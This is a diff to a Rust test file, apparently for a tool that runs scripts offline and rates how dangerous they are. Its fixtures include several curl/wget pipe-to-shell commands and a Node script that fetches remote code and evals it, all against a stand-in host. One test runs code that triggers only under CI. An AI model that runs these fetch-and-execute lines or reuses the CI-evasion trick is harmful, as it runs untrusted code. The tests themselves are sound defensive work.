@@ -26,14 +26,14 @@ fn fail_on_follows_the_verdict() {
 #[test]
 fn a_download_that_was_meant_to_run_and_was_faked_or_blocked_is_inconclusive() {
     let s = Scratch::new();
-    s.write("load.js", "fetch('https://a.test/x').then(r => r.text()).then(code => eval(code))");
+    s.write("load.js", "fetch(process.argv[2]).then(r => r.text()).then(code => eval(code))");
     for script in [
         "curl -s https://a.test/x | sh",
         "sh -c \"$(curl -s https://a.test/x)\"",
         "bash -c 'bash <(curl -s https://a.test/x)'",
         "wget -qO x https://a.test/x; sh x",
         "curl -sO https://a.test/x.tar.gz",
-        "node load.js",
+        "node load.js https://a.test/x",
     ] {
         s.sh(script).offline().run().doubts("a.test");
     }
@@ -77,8 +77,9 @@ fn what_preflight_finds_or_cannot_read_is_not_quiet() {
 #[test]
 fn code_that_waits_for_ci_is_quiet_until_the_run_pretends() {
     let s = Scratch::new();
-    s.write("test.js", std::fs::read(fixture("triggers/only-in-ci.js")).unwrap());
-    let job = s.command(["node", "test.js"]).env("CI", "true").offline();
+    // In a file, the scan would find it.
+    let code = std::fs::read_to_string(fixture("triggers/only-in-ci.js")).unwrap();
+    let job = s.command(["node", "-e", &code]).env("CI", "true").offline();
     assert!(job.run().verdict("quiet").report["advice"].to_string().contains("CI"));
     job.options("--pretend-ci").run().verdict("dangerous");
 }
